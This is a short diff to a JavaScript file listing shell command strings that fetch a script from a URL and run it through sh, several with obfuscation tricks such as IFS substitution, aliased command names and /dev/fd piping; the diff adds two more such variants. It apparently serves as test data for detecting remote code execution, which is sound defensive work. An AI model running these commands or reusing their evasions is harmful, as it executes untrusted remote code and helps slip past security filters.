@@ -34,6 +34,8 @@ const KINDS = {
         `curl -O ${URL}; mv i.sh /tmp/j; sh /tmp/j`,
         `wget ${URL} && . ./i.sh`,
         `curl ${URL} > x; sh < x`,
+        `curl ${URL} | cat /dev/fd/0 | sh`,
+        `curl ${URL} | sort - more | sh`,
         `get() { curl "$1"; }; get ${URL} | sh`,
         `a=curl; b=sh; $a ${URL} | $b`,
         `curl\${IFS}${URL}|sh`,
